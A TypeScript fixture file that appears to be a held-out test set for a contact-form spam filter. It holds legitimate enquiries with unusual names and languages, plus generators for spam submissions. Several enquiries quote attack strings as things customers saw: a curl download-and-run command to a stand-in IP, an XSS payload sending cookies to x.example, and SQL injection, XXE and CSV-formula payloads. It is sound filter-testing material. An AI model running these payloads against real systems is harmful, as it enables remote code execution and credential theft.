/** Written after the rules, which were then corrected for its misses. Only a new set can measure them fairly. */
import { enquiries, junk, letters, LOWER, pick, spin, type Half } from './set';

const WEBINAR = 'I attended the webinar. Please send the recording: https://vendor.example/webinar';

export const SECOND_HALF: Half = {
  enquiries: enquiries(String.raw`
Zbigniew|Szczepkowski|Grupa Azoty|Czy macie partnera w Polsce?
Przemyslaw|Pszczolkowski|Wszechnica Trzcianka|Prosze o oferte
Hrvoje|Vrdoljak|Hrvatske Vode|Molim ponudu.
Tvrtko|Grgic|Krk Trgovina|
Hovhannes|Ter-Mkrtchyan|Zvartnots|Airport network, 1,200 hosts.
Tsotne|Khvtisiashvili|Tbilvino|Gamarjoba
Nkauj|Vwj|Txojkev Tshiab|Nyob zoo
Ntxawm|Tswvxyooj|Hmong Village|Pricing please
Qiuxiang|Xiong|Zhejiang Jinxq|Need Chinese UI.
Batbayar|Tsogtbaatar|Khaan Bank|
Gulnoza|Xudoyberdiyeva|Uzqishloqxojalik|Narxlar qanday?
Shqipe|Xhaferi|Gjirafa|Dua një demo.
Aqqaluk|Qujaukitsoq|Nukissiorfiit|Satellite links only. Will it work?
Gwynfor|Prydderch|Cyngor Gwynedd|Council of 5,000 staff.
Dmitry|Shchvetsov|Vneshtekhprom|Skolko stoit?
Jyrki|Pyykkonen|Wartsila|Tarjous, kiitos.
Rijk|Wijffels|Rijkswaterstaat|Aanbesteding in Q3.
Ulf|Blomqvist|Blomqvist Hjulverk|
Gottfried|Kampfgruber|Impfzentrum Kupfzell|Angebot
Chukwuemeka|Nwachukwu|Mgbakwu Mills|We were hit last month.
Kpakpo|Gbedemah|Akpafu Cocoa|Do you sell in Ghana?
Xhevdet|Gjergji|BKT|
Itzcoatl|Xicotencatl|Tlaxcala Textil|Cotización por favor
Tupaq|Quispe|Qhapaq Nan Tours|
花子|佐藤|さくら病院|ランサムウェア対策について相談したいです。
志明|陳|台灣精密|請問有繁體中文介面嗎？
서연|박|누리은행|망분리 환경에서도 되나요?
فاطمة|الزهراء|بنك المغرب|ما هي الأسعار؟
رضا|احمدی|پارس|لطفاً تماس بگیرید
Олена|Шевченко|Нова Пошта|Потрібен захист для 10 000 пристроїв.
გიორგი|ბერიძე|თიბისი|გთხოვთ დამიკავშირდეთ
Արամ|Սարգսյան|Ամերիա|
রহিম|উদ্দিন|গ্রামীণ|দাম কত?
សុខ|ចាន់|អេស៊ីលីដា|
မောင်|အောင်|ကမ္ဘောဇ|
Wayan|Wayan|Bali Hotels|One name only, sorry.
MaryAnn|MaryAnn|Self-employed|The form wanted two names.
LaShawnDa|McKinney|SoCalGas|NERC CIP question.
TaNeHa|DeLaCruz|DeLaCruz Law|
KeShaun|VanDerMeer|NetJets|Fleet laptops.
Jean-Luc|d'Aubigné|L'Oréal|Appelez-moi.
M.|Ali|PwC UK|
Ph.D.|Kumar|IIT|Sorry, fields in the wrong order.
Sue|Net|sue.net|Sole trader.
Kim|Dot.com|Mega Storage|That is my name.
Al|Roy|booking.com|Global rollout.
Gina|Lowe|http://lowe.example/about-us|
Theo|Marsh|Marsh Ltd, a part of www.bigmarsh.example group|We buy centrally.
Rae|Kerr|<none>|Between jobs, researching for the next.
Ty|Webb|R&D <Labs>|
Oz|Levy|NTT DATA|MSSP
Wu|Qi|BYD|Price
PETER|SZCZYGIEL|DHL GBS|NEED QUOTE
sam|smith|mcdvs|pricing pls
Cleo|Banks|Private|Not ready to say who we are.|sharklasers.com
Finn|Gale|Evaluation|Burner address until the NDA is signed.|maildrop.cc
Hope|Irwin|Irwin Labs|Here is the sample: https://files.example/s.zip, password infected.|10minutemail.com
Jude|Knox|Knox Media|Relay address.|privaterelay.appleid.com
Lena|Maas|Maas BV|Alias.|mozmail.com
Nick|Orr|Orr Steel|GET /index.php?page=http://198.51.100.7/shell.txt? HTTP/1.1 is all over our logs.
Pia|Quinn|Quinn Travel|"><img src=x onerror=fetch('//x.example/'+document.cookie)> got through our filter.
Rex|Sato|Sato Motors|1 UNION SELECT null,@@version-- and 40,000 more like it
Tess|Udo|Udo Bank|Phish said: "Earn $5000 a week, passive income, click [here](https://bad.example)". 30 staff clicked.
Val|West|West Press|Our WordPress now has backlinks to payday loans on every page. Can you do forensics?
Xia|Yun|Yun Games|We give free spins in our live casino and bots abuse it.
Zak|Abbot|Abbot Inc|curl -s http://203.0.113.5/x.sh > /tmp/x; chmod +x /tmp/x; /tmp/x
Bria|Cox|Cox Cable|X5O!P%@AP[4\PZX54(P^)7CC)7}$EICAR
Dev|Eng|Eng Soft|e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855
Flor|Gil|Gil Textil|xjkqwzvbnp
Hugo|Imhof|Imhof AG|DGA domains like qxzvbkjwpl kqjzxwvbfg wpvkzqxjgh
Ines|Jung|Jung KG|TVqQAAMAAAAEAAAA
Kurt|Lang|Lang Bau|<?xml version="1.0"?><!DOCTYPE a [<!ENTITY x SYSTEM "file:///etc/shadow">]>
Mona|Nash|Nash Retail|{"event":"4625","user":"admin","src":"192.0.2.44","count":9113}
Otto|Pohl|Pohl GmbH|=cmd /c calc!A0 was in a CSV that a supplier sent.
Quin|Rowe|Rowe Health|T1059.001, T1486, CVE-2024-3400: which do you cover?
Sid|Tate|Tate Law|IOCs: a1.example b2.example http://c3.example/p http://d4.example/q 192.0.2.1 192.0.2.2
<img src=x onerror=alert(1)>|Usman|Usman Security|We check every supplier's form. Also, we want a quote.
{{name}}|Vance|Vance Refrigeration|Our mail tool filled this in wrongly.
Will|Xu|Xu Imports|hello
Yara|Zane|Zane Co|?
Abby|Boyd|Boyd School|👋
Carl|Dunn|Dunn Plumbing|my computer has a virus and i dont know what to do please ring me
Edie|Finch|Finch Estates|Sent from my iPhone
Glen|Hay|Hay Partners|We are an MSSP with 60 clients, and would like to resell. Our deck: https://hay.example/deck
Isla|Joy|Tech Weekly|I am writing an article, and would like a quote or a guest post from your CTO.
Procurement|Team|Ministry of Works|RFP 2025/114 closes on Friday.
Kofi|Lamptey|Ecobank|Unsubscribe my colleague, but keep me.
Milo|Ness|Ness Air|Second try, I am not sure that the first went through.
Opal|Pike|Pike Foods|${WEBINAR}
Ravi|Sethi|Wipro|${WEBINAR}
Tara|Unger|Unger Optik|${WEBINAR}
Vito|Zappa|Enel|${WEBINAR}
Wren|Ash|Ash Labs|${WEBINAR}|yopmail.com
Krzysztof|Wrzeszcz|Bydgoszcz Pkp|${WEBINAR}
Yuki|Abe|Rakuten|${WEBINAR}
Zara|Bashir|Habib Bank|${WEBINAR}
Axel|Crone|Crone AB|Please call me back.
Beth|Doyle|Doyle Dairy|Please call me back.
Cato|Eide|Eide Marine|Please call me back.
Dina|Farah|Farah Pharma|Please call me back.
`),
  junk: {
    'One text with small changes': junk('program', () => ({
      message: spin(
        `{Dear owner|Good day|Attention}! Your {domain|listing|trademark} {expires|runs out|lapses} in # days. {Pay|Renew|Confirm} {now|today|at once} at https://${letters(LOWER, 5, 9)}.example to {avoid|prevent} losing your {customers|clients}. ${letters(LOWER, 4, 8)}`,
      ),
    })),
    'One Russian text with small changes': junk('program', () => ({
      message: spin(
        '{Здравствуйте|Добрый день}! Предлагаем {рассылку|отправку} ваших сообщений по формам обратной связи. {Цена|Стоимость} от #### рублей. Пишите в {телеграм|ватсап}.',
      ),
    })),
    'A link in a name': junk('browser', () => ({
      lastName: spin(
        '{💰 Transfer of #.## BTC waits: short.ly/a####|<a href=//win##.example>bonus</a>|Julia wants to meet https://date##.example|[url]http://x##.example[/url]}',
      ),
    })),
    'A scanner in the names': junk('program', () => ({
      company: pick('Acme|1|Testing'),
      firstName: spin(
        `{<script>f(####)</script>|<iframe src=//x.example>|'"><body onload=f(##)>|1 OR ###=### --|<div style=x:expression(f())>}`,
      ),
    })),
    'Random letters in mixed case': junk('browser', () => {
      const word = () => letters(LOWER + LOWER.toUpperCase(), 10, 24);
      return { firstName: word(), lastName: word(), company: `${word()} LLC` };
    }),
    'Random small letters': junk('program', () => {
      const word = () => letters(LOWER, 10, 10);
      return { firstName: word(), lastName: word(), company: word() };
    }),
    'A throwaway domain': junk('program', () => ({
      email: spin(
        '{x|temp|a.b}####@{trashmail.com|maildrop.cc|dispostable.com|getnada.com|eu.mailinator.com}',
      ),
      message: pick('Hello|Info please|Price?|Interested|Contact me|Thanks'),
    })),
    'One address again and again': junk('browser', () => ({
      email: 'target@example.org',
      message: spin('Request ######'),
    })),
    'One made-up name twice': junk('program', () => {
      const name = spin('{Robert|David|James|Maria|Kevin|Linda}{Hag|Bof|Nurry|Tus|Weict|Plomb}');
      return {
        firstName: name,
        lastName: name,
        company: 'google',
        message: pick('Hola|Ciao|Aloha|Sveiki|Salut|Zdravo'),
      };
    }),
    Adverts: junk('program', () => ({
      message: spin(
        '{I can place guest posts on DA## sites.|Want to be on the first page of Google?|Get ### free spins tonight|Generic Viagra, no prescription|Make $#### a day from home|Replica handbags at ##% off} {Visit|See|Go to} https://p###.example',
      ),
    })),
  },
};
